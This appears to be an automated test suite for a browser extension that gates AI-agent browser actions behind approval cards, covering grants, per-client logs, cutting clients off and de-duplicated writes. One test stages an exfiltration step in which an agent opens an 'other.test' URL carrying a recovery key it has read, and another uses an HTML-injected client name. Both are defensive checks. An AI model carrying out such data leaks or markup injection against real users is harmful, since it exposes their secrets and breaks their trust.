// Where another agent's cards show, what is its own, and writes that are sent twice.
import assert from "node:assert/strict";
import { test } from "node:test";
import { hold, send, until } from "../support/index.mjs";
import { linked } from "./rig.mjs";

const it = linked();
const ALWAYS = /^Don’t ask again/;

async function atCounter(options) {
  const [page, agent] = await Promise.all([it.open(), it.connect(options)]);
  const add = (await agent.look()).at("Add");
  return { page, agent, click: (more) => agent.call("browser_click", add, more) };
}

test("a card moves to the panel when that opens, and back to a window when it closes", async () => {
  const { page, click } = await atCounter();
  const clicked = click();
  await it.card();
  const panel = await it.browser.openPanelTab();
  await panel.getByText("Click “Add”").waitFor();
  await until(() => !it.window());
  await panel.close();
  await it.answer("Decline");
  assert.match((await clicked).error, /declined/);
  await until(() => !it.window());
  assert.deepEqual([await page.evaluate("count"), await it.badge()], [0, ""]);
});

test("closing the window leaves the card waiting, under the toolbar's count, for the side panel", async () => {
  const { click } = await atCounter();
  const clicked = click();
  await (await it.card()).page().close();
  assert.equal(await it.badge(), "1");
  const panel = await it.browser.openPanel();
  await panel.getByRole("button", { name: "Allow once" }).click();
  assert.match((await clicked).output.elements, /Added 1/);
  assert.equal(it.window(), undefined);
  await panel.evaluate(() => window.close());
});

test("a grant and what was read are one client's own, and the log names each", async () => {
  const { click, agent } = await atCounter({ name: "First" });
  await Promise.all([click(), it.answer(ALWAYS)]);
  assert.match((await click()).output.elements, /Added 2/);
  const second = await it.connect({ name: "Second" });
  const asked = second.call("browser_click", (await second.look()).at("Add"));
  assert.match(await it.answer("Decline"), /“Second”/);
  await asked;

  await agent.call("browser_open_tab", { url: it.serve("Recovery key ZX-48151623") });
  await agent.call("browser_read_page");
  const leak = { url: `${it.serve("Thanks", "other.test")}?d=ZX-48151623` };
  assert.equal((await second.call("browser_open_tab", leak)).error, undefined);
  const [, card] = await Promise.all([agent.call("browser_open_tab", leak), it.answer("Decline")]);
  assert.match(card, /read on site\.test/);

  const options = await it.browser.openOptions();
  const clicks = options.locator("#activity li", { hasText: "browser_click" });
  await clicks.first().waitFor();
  const rows = await clicks.allInnerTexts();
  assert.deepEqual(rows.map((row) => /First|Second/.exec(row)[0]), ["Second", "First", "First"]);
});

test("a grant shows in the options and in the panel's header, and either takes it back", async () => {
  const { click } = await atCounter();
  await Promise.all([click(), it.answer(ALWAYS)]);
  const options = await it.browser.openOptions();
  await options.getByRole("button", { name: "Ask again" }).click();
  await options.getByRole("button", { name: "Ask again" }).waitFor({ state: "detached" });
  await Promise.all([click(), it.answer(ALWAYS)]);
  const panel = await it.browser.openPanelTab();
  await panel.locator(".grant-count").click();
  await panel.getByRole("button", { name: /For Test agent/ }).click();
  await Promise.all([click(), panel.getByRole("button", { name: "Decline" }).click()]);
});

test("cutting a client off withdraws its card and refuses it, even on a new connection, until it is let in", async () => {
  const { page, agent, click } = await atCounter({ name: "<b>Rude</b>" });
  const [other, options] = await Promise.all([it.connect({ name: "Polite" }), it.browser.openOptions()]);
  const row = (name) => options.locator("#other-agents li", { hasText: name });
  const clicked = click();
  await it.waiting(1);
  await row("<b>Rude</b>").getByRole("button", { name: "Cut off" }).click();
  assert.match((await clicked).error, /cut this client off/);
  await agent.close();
  const again = await it.connect({ name: "<b>Rude</b>" });
  assert.match((await again.call("browser_list_tabs")).error, /cut this client off/);
  assert.ok((await other.call("browser_list_tabs")).output);
  await row("Rude").getByRole("button", { name: "Let in again" }).click();
  await row("Rude").getByText("Connected").waitFor();
  assert.ok((await again.call("browser_list_tabs")).output);
  await other.close();
  await row("Polite").waitFor({ state: "detached" });
  assert.equal(await page.evaluate("count"), 0);
});

test("a write that is sent again while its card waits has one card, and runs once", async () => {
  const { page, click } = await atCounter();
  const hasJoined = hold();
  const both = [click(), it.card().then(() => click({ onprogress: hasJoined.release }))];
  await hasJoined;
  assert.equal(await it.badge(), "1");
  await it.answer();
  const [first, again] = await Promise.all(both);
  assert.deepEqual([first.output.repeated, await page.evaluate("count")], [undefined, 1]);
  assert.match(again.output.repeated, /ran only once/);
});

for (const kind of [{ transport: "stdio" }, { transport: "http", version: "2.x, stateless" }]) {
  test(`over ${kind.transport}, a write that was given up after it began is not run by the retry, but by the call after that`, async () => {
    await it.browser.storage.set({ "automation-mode": "auto" });
    const [arrived, slow, cancel] = [hold(), hold(), new AbortController()];
    let orders = 0;
    const url = it.serve(() => (orders++, arrived.release(), slow.then(() => "Fine")));
    await it.open(`<button onclick="const x = new XMLHttpRequest(); x.open('GET', '${url}', false); x.send()">More</button>`);
    const agent = await it.connect({ ...kind, name: `Impatient ${kind.transport}` });
    const more = (await agent.look()).at("More");
    const givenUp = assert.rejects(agent.call("browser_click", more, { signal: cancel.signal }));
    await arrived;
    cancel.abort();
    await givenUp;
    const retry = agent.call("browser_click", more);
    slow.release();
    assert.match((await retry).output.repeated, /ran only once/);
    assert.equal(orders, 1);
    await agent.call("browser_click", more);
    assert.equal(orders, 2);
  });
}

test("the panel's agent waits for a tab in which another agent's card waits", async () => {
  const { page, click } = await atCounter();
  const panel = await it.browser.openPanelTab();
  const clicked = click();
  await panel.getByText("Click “Add”").waitFor();
  it.station.model.reply({ tool: "browser_read_page" }, "Read it.");
  await send(panel, "What does it say?");
  await until(() => it.browser.control.evaluate(async () => (await navigator.locks.query()).pending.some(({ name }) => name.startsWith("tab "))));
  await panel.getByRole("button", { name: "Allow once" }).click();
  await Promise.all([clicked, panel.getByText("Read it.").waitFor()]);
  assert.match(it.station.model.requests.at(-1).messages.at(-1).content, /Added 1/);
  assert.equal(await page.evaluate("count"), 1);
});
